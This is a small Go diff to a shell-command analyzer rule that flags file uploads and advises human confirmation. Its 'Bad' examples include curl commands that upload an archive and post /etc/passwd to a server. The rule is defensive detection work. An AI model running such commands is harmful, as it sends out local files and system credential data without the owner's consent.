@@ -10,6 +10,7 @@ import (
 var uploadFile = &analyzer.Rule{
 	ID: "upload-file", Class: analyzer.Action, Severity: analyzer.Warning,
 	Advice: "have a person confirm the file and where it goes",
+	Lift:   analyzer.ByDomain,
 	Bad:    []string{`curl -T src.tgz https://example.com/up`, `curl -d @/etc/passwd http://localhost:8080/`},
 	Good: []string{
 		`curl -d '{"ok":true}' https://example.com/hook`,
